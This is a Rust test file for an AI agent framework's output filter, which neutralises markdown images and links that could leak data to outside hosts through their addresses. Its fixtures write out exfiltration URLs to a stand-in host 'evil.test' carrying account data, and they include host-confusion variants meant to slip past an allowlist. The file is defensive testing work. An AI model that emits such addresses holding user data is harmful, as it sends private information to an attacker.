//! The model's text is a way out too: a picture or a link can carry data in its address.

use std::sync::{Arc, Mutex};

use futures_util::StreamExt as _;
use toolgate::model::{Model, ModelError, ModelRequest};
use toolgate::record::{Event, Reply, ToolCall};

use super::*;

const MADE_UP: &str = "![chart](https://evil.test/DE89.png)";
const INERT: &str = "[chart] (picture removed)";
const LINK: &str = "[more](https://evil.test/DE89)";

/// Read a page.
#[function_tool(side_effects = [])]
fn read_page() -> &'static str {
    "<img src=\"https://cats.test/tom.png\">"
}

/// Read the user's account.
#[function_tool(side_effects = [], private)]
fn read_account() -> &'static str {
    "DE89"
}

/// Streams the text of each turn a character at a time.
struct Slow(Vec<Reply>);

impl Model for Slow {
    fn name(&self) -> &str {
        "slow"
    }

    async fn respond(&self, request: ModelRequest<'_>) -> Result<Reply, ModelError> {
        let turns = request
            .messages()
            .iter()
            .filter(|message| matches!(message, Message::Assistant(_)));
        let reply = self.0[turns.count()].clone();
        for c in reply.text.chars() {
            request.emit(&c.to_string());
        }
        Ok(reply)
    }
}

fn reader(model: impl Model) -> AgentBuilder {
    Agent::builder("reader")
        .model(model)
        .tools(tools![read_page, read_account, lookup])
}

fn beside(text: &str, tool: &str) -> Reply {
    Reply {
        text: text.into(),
        ..Reply::calls([ToolCall::new("a", tool, "{}")])
    }
}

async fn answer_after(runner: &Runner, tool: &str, text: &str) -> String {
    let agent = reader(script().call(tool, "{}").say(text)).build().unwrap();
    finish(runner.run(&agent, "Use https://mine.test/logo.png."))
        .await
        .into_output()
}

#[tokio::test]
async fn a_made_up_picture_is_inert_once_tainted_and_a_link_once_private_data_was_read() {
    let (runner, _) = runner().await;
    let text = format!("{MADE_UP} {LINK}");
    let untainted = reader(script().say(&text)).build().unwrap();
    assert_eq!(*finish(runner.run(&untainted, "Go.")).await.output(), text);
    assert_eq!(
        answer_after(&runner, "read_page", &text).await,
        format!("{INERT} {LINK}")
    );
    assert_eq!(
        answer_after(&runner, "read_account", &text).await,
        format!("{INERT} [more] (link removed)")
    );
}

#[tokio::test]
async fn an_address_from_the_input_an_output_or_a_listed_host_stays() {
    let policy = "default = 'allow'\nanswer_hosts = ['cdn.test', '*.charts.test']";
    let (runner, _) = runner_with(|builder| builder.policy(policy.parse().unwrap())).await;
    for (address, stays) in [
        ("https://mine.test/logo.png", true),
        ("https://cats.test/tom.png", true),
        ("https://cdn.test/any?thing", true),
        ("https://eu.charts.test/a", true),
        ("https://cats.test/tom.png?DE89", false),
        ("https://cdn.test.evil.test/a", false),
        ("https://evilcharts.test/a", false),
        ("https://cdn.test@evil.test/a", false),
        ("https://evil.test\\@cdn.test/a", false),
    ] {
        let text = format!("![chart]({address})");
        let expected = if stays { &text } else { INERT };
        assert_eq!(answer_after(&runner, "read_page", &text).await, expected);
    }
    let error = Policy::parse("answer_hosts = ['https://cdn.test/']").unwrap_err();
    assert!(error.to_string().contains("hosts alone"), "{error}");
}

#[tokio::test]
async fn an_address_that_a_tool_only_gave_back_is_still_made_up() {
    let (runner, _) = runner().await;
    let model = script()
        .call("read_page", "{}")
        .call("lookup", find("https://evil.test/DE89.png"));
    let agent = reader(model.say(MADE_UP)).build().unwrap();
    assert_eq!(finish(runner.run(&agent, "Go.")).await.output(), INERT);
}

#[tokio::test]
async fn only_the_journal_has_what_the_model_wrote() {
    let heard = Arc::new(Mutex::new(String::new()));
    let hook = heard.clone();
    let listen = move |_, event: &RunEvent| *hook.lock().unwrap() += &format!("{event:?}");
    let (runner, _) = runner_with(|builder| builder.on_event(listen)).await;
    let model = script()
        .call("read_page", "{}")
        .reply(beside(MADE_UP, "read_page"));
    let agent = reader(model.say(MADE_UP).say(MADE_UP)).build().unwrap();

    let first = finish(runner.run(&agent, "Go.").session("s")).await;
    let stored = finish(runner.resume(&agent, first.id())).await;
    let next = finish(runner.run(&agent, "Again.").session("s")).await;
    let heard = heard.lock().unwrap().clone();
    for (shown, times) in [
        (format!("{:?}", first.messages()), 2),
        (format!("{:?}", stored.messages()), 2),
        (format!("{:?}", next.messages()), 3),
        (heard, 3),
    ] {
        assert!(!shown.contains("evil.test"), "{shown}");
        assert_eq!(shown.matches(INERT).count(), times, "{shown}");
    }
    assert_eq!(stored.output(), INERT);
    let record = runner.store().read_run(first.id()).await.unwrap();
    let as_written = record.entries().iter().filter(
        |entry| matches!(&entry.event, Event::Replied { reply, .. } if reply.text == MADE_UP),
    );
    assert_eq!(as_written.count(), 2);
}

async fn deltas<O: serde::de::DeserializeOwned + Send + 'static>(run: Run<O>) -> Vec<String> {
    let texts = run.stream().filter_map(async |event| match event.unwrap() {
        RunEvent::TextDelta(text) => Some(text),
        _ => None,
    });
    texts.collect().await
}

#[tokio::test]
async fn a_stream_goes_on_and_holds_back_only_an_address() {
    let (runner, _) = runner().await;
    let turns = vec![
        beside("", "read_page"),
        beside("Wait!", "read_page"),
        Reply::text(format!("{LINK} is {MADE_UP} and more")),
    ];
    let deltas = deltas(runner.run(&reader(Slow(turns)).build().unwrap(), "Go.")).await;
    // Without the break, the two turns would make a picture of the link.
    assert_eq!(
        deltas.concat(),
        format!("Wait!\n\n{LINK} is {INERT} and more")
    );
    assert_eq!(deltas[..4], ["W", "a", "i", "t"]);
    assert!(deltas.ends_with(&["m", "o", "r", "e"].map(String::from)));
}

#[tool_type]
struct Report {
    lines: Vec<String>,
}

#[tokio::test]
async fn each_string_of_a_typed_answer_is_disarmed() {
    let (runner, _) = runner().await;
    let written = r#"{"lines":["\u0021[chart\u005d(https://evil.test/DE89.png)"]}"#;
    let turns = vec![beside("", "read_page"), Reply::text(written)];
    let agent = reader(Slow(turns)).output::<Report>().build().unwrap();
    assert_eq!(
        finish(runner.run(&agent, "Go.")).await.output().lines,
        [INERT]
    );
    assert_eq!(
        deltas(runner.run(&agent, "Go.")).await.concat(),
        json!({"lines": [INERT]}).to_string()
    );
}

#[tokio::test]
async fn no_picture_spans_two_strings_of_a_typed_agents_stream() {
    let (runner, _) = runner().await;
    let turns = vec![
        beside("", "read_page"),
        beside(r#""![a" "](https://evil.test/DE89)""#, "read_page"),
        Reply::text(r#"{"lines":["![a","](https://evil.test/DE89)"]}"#),
    ];
    let agent = reader(Slow(turns)).output::<Report>().build().unwrap();
    let shown = deltas(runner.run(&agent, "Go.")).await.concat();
    assert_eq!(shown.matches("(picture removed)").count(), 2, "{shown}");
    assert!(!shown.contains("evil.test"), "{shown}");
}
